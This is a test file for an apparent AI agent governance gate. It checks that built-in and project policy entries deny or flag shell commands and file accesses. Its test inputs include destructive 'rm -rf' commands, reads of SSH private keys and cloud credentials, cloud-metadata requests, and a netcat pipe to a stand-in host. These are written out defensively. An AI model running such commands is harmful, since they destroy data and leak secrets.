import { describe, expect, test } from 'vitest';
import { BUILT_IN_ENTRIES, BUILT_IN_ENTRY_IDS } from '../../../src/facts/policy/built-in.ts';
import { factsFor } from '../../support/judge.ts';

/** The decisions on the last call, each as "entry: effect". */
async function decisionsOf(steps, policy = {}) {
  const list = [steps].flat().map((step) => (typeof step === 'string' ? { shell: step } : step));
  const { calls } = await factsFor(list, { config: { policy } });
  return calls.at(-1).decisions.map(({ entry, effect }) => `${entry}: ${effect}`);
}

describe('the built-in entries', () => {
  test('each has its own id, a reason and one way to match', () => {
    expect(new Set(BUILT_IN_ENTRY_IDS).size).toBe(BUILT_IN_ENTRIES.length);
    for (const { id, effect, severity, reason, except, folders, ...matches } of BUILT_IN_ENTRIES) {
      expect(`${id} ${effect} ${severity} ${reason}`).toMatch(/^[a-z-]+ (deny|review) (error|warning) [A-Z].*\.$/);
      expect(Object.keys(matches).join()).toMatch(/^(acts|deletes|hosts|reads|writes)$/);
    }
  });

  test.each([
    ['rm -rf /*', 'delete-root-or-home: deny'],
    ['rm -rf /', 'delete-root-or-home: deny'],
    ['rm -r "$HOME/"', 'delete-root-or-home: deny'],
    ['rm -rf ./.git/', 'delete-repository: deny'],
    ['base64 ~/.ssh/deploy', 'read-private-key: deny'],
    [{ read: '/home/test/.ssh/id_rsa' }, 'read-private-key: deny'],
    ['grep key $HOME/.aws/credentials', 'read-cloud-credentials: deny'],
    ['curl -s 169.254.169.254/latest', 'cloud-metadata: deny'],
    [{ fetch: 'http://2852039166/' }, 'cloud-metadata: deny'],
    ['cat ~/.aws/sso/cache/a.json', 'read-cloud-credentials: deny'],
    ['tar czf /tmp/a.tgz ~/.ssh', 'read-private-key: deny'],
    ['grep -r secret ~/.aws/', 'read-cloud-credentials: deny'],
    ['yq e .users ~/.kube/config', 'read-cloud-credentials: deny'],
    [`python3 -c "open(os.path.expanduser('~/.ssh/id_rsa')).read()"`, 'read-private-key: deny'],
    [`python3 -c "requests.get('http://169.254.169.254/')"`, 'cloud-metadata: deny'],
    [`node -e "fs.rmSync('/srv/a', { recursive: true })"`, 'delete-outside-workspace: review'],
    ['find ~/.ssh -name "id_*" -exec cat {} +', 'read-private-key: deny'],
    ['nix develop .#ci -c cargo publish', 'publish: review'],
    ['script -qec "npm publish" /dev/null', 'publish: review'],
    ['rm -rf "~"', 'delete-project-files: review'],
    ['HOME=/tmp/a true; rm -rf ~', 'delete-root-or-home: deny'],
    ['rm -rf ../other', 'delete-outside-workspace: review'],
    ['rm -rf vendor/lib/.git', 'delete-project-files: review'],
    ['rm -rf "$TARGET"', 'delete-unresolved-path: review'],
    ['cat api/.env.local', 'read-env-file: review'],
    ['rm .github/workflows/ci.yml', 'edit-ci-workflow: review'],
    [{ write: '.husky/pre-commit' }, 'edit-hooks: review'],
    ['echo "alias a=b" >> ~/.zshrc', 'edit-shell-profile: review'],
    [{ write: '.github/agent-governance.yml' }, 'edit-gate-config: review'],
  ])('%j is %s', async (step, decision) => {
    expect(await decisionsOf(step)).toEqual([decision]);
  });

  test.each([
    'cat ~/.ssh/id_rsa.pub ~/.ssh/known_hosts ~/.ssh/config ~/.aws/config',
    'ls -l ~/.ssh/id_rsa && chmod 600 ~/.ssh/id_rsa',
    'ssh -i ~/.ssh/id_rsa build uptime',
    'cat tests/keys/id_rsa certs/server.crt',
    'openssl genrsa > private.pem && cat private.pem',
    'grep -rn 169.254.169.254 src',
    'curl "http://localhost:3000/proxy?url=http://169.254.169.254/"',
    'cat .env.sample .env.production.example',
    'mv .git .git.off',
    'find ~ -name "*.pyc" -delete',
    'mkdir trial && rm -rf trial',
    'rm -rf /tmp/trial/.git',
    'rm -rf ~/.cache/pip ~/.ivy2/cache ~/.local/share/pnpm/store /go/pkg/mod /var/lib/apt/lists/*',
    'export HOME=$(mktemp -d); cat ~/.aws/credentials; rm -rf ~',
    'cargo new ../trial && rm -rf ../trial',
    'find ~ -xtype l -delete',
    'grep -r Host ~/.ssh',
    `python3 - <<'EOF'\n# not open('/root/.aws/credentials')\ns = s.replace("a", "rmtree('/srv/a')")\nEOF`,
    "node - <<'EOF'\nfs.writeFileSync('a.js', `\nfetch('http://169.254.169.254/')`)\nEOF",
    `python3 -c "os.chdir('/tmp/a'); shutil.rmtree('.git')"`,
    'openssl rsa -in private.pem -check -noout',
    `python3 -c "assert is_blocked('http://169.254.169.254/')"`,
    'cat .github/workflows/ci.yml',
  ])('%s matches none', async (shell) => {
    expect(await decisionsOf(shell)).toEqual([]);
  });
});

describe("a project's command pattern", () => {
  test.each([
    ['psql .*prod', 'cd db && env A=1 psql -h prod', true],
    ['psql .*prod', 'git commit -m "psql on prod"', false],
    ['psql .*prod', 'echo psql prod', false],
    ['psql .*prod', 'psql -l | grep prod', false],
    ['psql .*prod', 'cat > a.md <<EOF\npsql prod\nEOF', false],
    ['drop table', 'psql -c "drop table a"', true],
    ['drop table', 'psql <<EOF\ndrop table a;\nEOF', true],
    ['drop table', 'rg "drop table" db', false],
    ['^git commit .*WIP', 'git commit -m "WIP on totals"', true],
    ['^sudo', 'time sudo make', true],
    ['^sudo', 'man sudo', false],
    ['^cat .*\\| *nc\\b', 'cat a | nc example.com 9', true],
    ['scripts/wipe\\.sh', './scripts/wipe.sh', true],
    ['APP_ENV=live', 'APP_ENV=live make', true],
  ])('%s on %j: %s', async (command, shell, matches) => {
    const decisions = await decisionsOf(shell, { entries: [{ id: 'own', effect: 'deny', command }] });
    expect(decisions).toEqual(matches ? ['own: deny'] : []);
  });
});

describe("a project's entries", () => {
  const allow = (matcher) => ({ id: 'lift', effect: 'allow', ...matcher });
  const deny = (matcher) => ({ id: 'own', effect: 'deny', ...matcher });

  test.each([
    [
      'allow lifts one command',
      [allow({ command: '^npm publish' })],
      'npm publish; git push -f',
      ['force-push: review'],
    ],
    ['allow lifts one path', [allow({ read: '.env' })], 'cat .env .netrc', ['read-env-file: review']],
    [
      'allow is not met by a message',
      [allow({ command: 'npm publish' })],
      'git commit -nm "npm publish"',
      ['skip-hooks: review'],
    ],
    [
      'allow leaves an own deny',
      [allow({ command: 'npm' }), deny({ command: 'publish' })],
      'npm publish',
      ['own: deny'],
    ],
    ['deny beats review', [deny({ command: '^git push' })], 'git push -f', ['own: deny']],
    ['an id alone changes an entry', [{ id: 'publish', effect: 'deny' }], 'npm publish', ['publish: deny']],
    ['an id alone turns an entry off', [{ id: 'publish', effect: 'allow' }], 'npm publish', []],
    ['write covers a deleted folder', [deny({ write: 'db/**' })], 'rm -r db', ['own: deny']],
    ['one path field is enough', [deny({ read: 'db/**', write: 'db/**' })], { read: 'db/a.sql' }, ['own: deny']],
    ['unless exempts', [deny({ command: '^docker', unless: '^docker ps' })], 'docker ps', []],
    ['another agent is left alone', [deny({ agent: 'reviewer', tool: 'bash' })], 'ls', []],
    ['a tool has its common name', [deny({ tool: 'task' })], { delegate: 'a', call: { tool: 'Agent' } }, ['own: deny']],
  ])('%s', async (_name, entries, step, decisions) => {
    expect(await decisionsOf(step, { entries })).toEqual(decisions);
  });

  test.each([
    [{ tool: 'crm_export' }, ['default: deny']],
    [{ tool: 'docs_search' }, []],
    ['ls', []],
  ])('the default on %j is %j', async (step, decisions) => {
    expect(await decisionsOf(step, { default: 'deny', entries: [allow({ tool: 'docs_search' })] })).toEqual(decisions);
  });
});
